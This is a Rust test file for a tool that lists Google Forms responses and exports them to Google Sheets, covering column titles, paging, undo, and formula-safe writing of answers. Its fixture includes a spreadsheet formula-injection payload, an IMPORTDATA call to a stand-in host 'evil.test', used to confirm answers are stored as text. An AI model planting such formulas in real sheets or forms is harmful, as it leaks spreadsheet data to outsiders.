//! Responses as rows, and in a sheet.

use gatehouse_harness::{Rig, Value, is_marked, json};

use super::{SURVEY, WITH, demo, in_browser, is_trashed, respond, text, undo_all};

const AWKWARD: [&str; 7] =
    ["=IMPORTDATA(\"https://evil.test/\"&A2)", "+A1", "-A1", "007", "1/2", "TRUE", "'tis \"so\",\nI say"];

fn cells(rig: &Rig, id: &Value, range: &str) -> Value {
    let params = json!({"spreadsheetId": id, "range": range, "valueRenderOption": "UNFORMATTED_VALUE"});
    rig.google.call("sheets.spreadsheets.values.get", params, Value::Null).unwrap()["values"].take()
}

fn respond_awkwardly(rig: &Rig) {
    for (second, answer) in AWKWARD.iter().enumerate() {
        respond(rig, SURVEY, &format!("2099-01-01T00:00:0{second}Z"), json!({"0000b005": answer}));
    }
}

#[test]
fn each_answer_stands_under_its_questions_title_oldest_first() {
    let (rig, mut host) = demo();
    in_browser(&rig, |form| {
        form.items[1]["title"] = form.items[0]["title"].clone();
        form.items.remove(2);
        form.items.insert(0, json!({"itemId": "1", "title": "Welcome", "textItem": {}}));
    });
    let listed = host.call("forms_list_responses", json!({"form_id": SURVEY}));
    assert!(is_marked(&listed.marked()["columns"][3]));
    let table = listed.ok();
    assert_eq!(
        table["columns"],
        json!([
            "Response",
            "Submitted",
            "Email",
            "How often do you visit?",
            "How often do you visit? (2)",
            "Would you come? [Mornings]",
            "Would you come? [Evenings]",
            "Anything else?",
            "Removed question 0000b003"
        ])
    );
    let answers = |row: usize| json!(table["rows"][row].as_array().unwrap()[3..]);
    assert_eq!(answers(0), json!(["Daily", "Read, Meet", "Yes", "No", "Benches with backs, please.", "5"]));
    assert_eq!(answers(2), json!(["Monthly", "", "", "Yes", "=2+2 benches would do", "2"]));
    in_browser(&rig, |form| form.responses.clear());
    let empty = host.call("forms_list_responses", json!({"form_id": SURVEY})).ok();
    assert_eq!([&empty["rows"], &empty["has_more"]], [&json!([]), &json!(false)]);
}

#[test]
fn pages_give_every_response_once_whatever_google_and_the_output_limit_cut() {
    let rig = Rig::demo();
    rig.google.with_account(|account| account.page_limit = Some(7));
    for number in 0..40 {
        respond(
            &rig,
            SURVEY,
            &format!("2099-01-01T00:00:{number:02}Z"),
            json!({"0000b005": format!("n{number}")}),
        );
    }
    let mut host = rig.start(&[WITH, &["--max-output-bytes", "5000"]].concat());
    let (mut seen, mut token) = (Vec::new(), json!(""));
    loop {
        let arguments = json!({"form_id": SURVEY, "since": "2099-01-01T01:00:05+01:00", "page_token": token});
        let mut page = host.call("forms_list_responses", arguments).ok();
        assert!(page["count"] != page["total"] && page["total"] == 35, "{page}");
        seen.extend(page["rows"].as_array().unwrap().iter().map(|row| text(&row[7])));
        token = page["nextPageToken"].take();
        if page["has_more"] == false {
            break;
        }
    }
    assert_eq!(seen, (5..40).map(|number| format!("n{number}")).collect::<Vec<_>>());
    let mut list =
        |key: &str, value: &str| host.call("forms_list_responses", json!({"form_id": SURVEY, key: value}));
    assert_eq!(list("since", "2099-01-01").ok()["total"], 40);
    list("since", "lately").fails(2, "not a date");
    list("page_token", "x").fails(2, "invalid page token");
}

#[test]
fn the_responses_go_into_a_sheet_as_text_and_undo_takes_it_back() {
    for place in [json!({}), json!({"parent": "demo-courtyard"}), json!({"spreadsheet_id": "demo-budget"})] {
        let rig = Rig::demo();
        respond_awkwardly(&rig);
        let book = || {
            let params = json!({"spreadsheetId": "demo-budget", "includeGridData": true});
            rig.google.call("sheets.spreadsheets.get", params, Value::Null).unwrap()
        };
        let (before, mut host, mut arguments) =
            (book(), rig.start(&[WITH, &["--allow-write"]].concat()), place.clone());
        arguments["form_id"] = json!(SURVEY);
        let made = host.call("forms_export_responses", arguments).ok();
        let (id, table) =
            (&made["spreadsheetId"], host.call("forms_list_responses", json!({"form_id": SURVEY})).ok());
        assert_eq!(made["count"], 10);
        assert_eq!(cells(&rig, id, "Responses!1:1")[0], table["columns"]);
        assert_eq!(cells(&rig, id, "Responses!A2:Z"), table["rows"]);
        assert_eq!(cells(&rig, id, "Responses!I5:I"), json!(AWKWARD.map(|answer| [answer])));
        assert_eq!(cells(&rig, id, "Responses!F2"), json!([[5]]));

        undo_all(&rig, &[]).ok();
        assert_eq!(is_trashed(&rig, &text(id)), place["spreadsheet_id"].is_null());
        assert_eq!(book(), before);
    }
}

#[test]
fn an_answer_that_the_agent_copies_into_a_sheet_becomes_no_formula() {
    let (rig, mut host) = demo();
    respond_awkwardly(&rig);
    let rows = host.call("forms_list_responses", json!({"form_id": SURVEY})).marked()["rows"].clone();
    assert!(!is_marked(&rows[0][3]) && is_marked(&rows[3][8]));
    let id = host.call("sheets_create", json!({"title": "Copy"})).ok()["spreadsheetId"].take();
    host.call("sheets_append_values", json!({"spreadsheet_id": id, "range": "A1", "values_json": rows})).ok();
    assert_eq!(
        cells(&rig, &id, "I3:I6"),
        json!([["=2+2 benches would do"], [AWKWARD[0]], [AWKWARD[1]], [AWKWARD[2]]])
    );
}

#[test]
fn a_large_export_goes_in_pieces_and_an_answer_too_long_for_a_cell_goes_on_in_the_next() {
    let (rig, mut host) = demo();
    for number in 0..32 {
        let answer = "x".repeat(if number == 31 { 50_001 } else { 50_000 });
        respond(&rig, SURVEY, &format!("2099-01-01T00:00:{number:02}Z"), json!({"0000b005": answer}));
    }
    let outcome = host.call("forms_export_responses", json!({"form_id": SURVEY, "sheet": "Ann's"}));
    let id = &outcome.ok()["spreadsheetId"];
    assert_eq!(cells(&rig, id, "'Ann''s'!J1")[0][0], "Anything else? (continued)");
    let last = cells(&rig, id, "'Ann''s'!I36:J");
    assert_eq!([text(&last[0][0]).len(), text(&last[0][1]).len()], [50_000, 1]);
    assert_eq!(rig.google.requests_to("sheets.spreadsheets.values.append").len(), 2);
}
